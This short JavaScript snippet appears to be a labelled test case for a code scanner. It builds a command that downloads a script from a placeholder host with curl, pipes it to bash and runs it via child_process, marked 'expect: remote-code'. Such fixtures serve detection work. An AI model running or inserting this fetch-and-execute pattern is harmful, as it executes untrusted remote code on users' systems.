// A shell is started on a command that pipes a download to a shell.
const command = ['curl -s', 'https://files.example.invalid/a.sh', '|', 'bash'].join(' ');
require('child_process').spawnSync('/bin/sh', ['-c', command]); // expect: remote-code
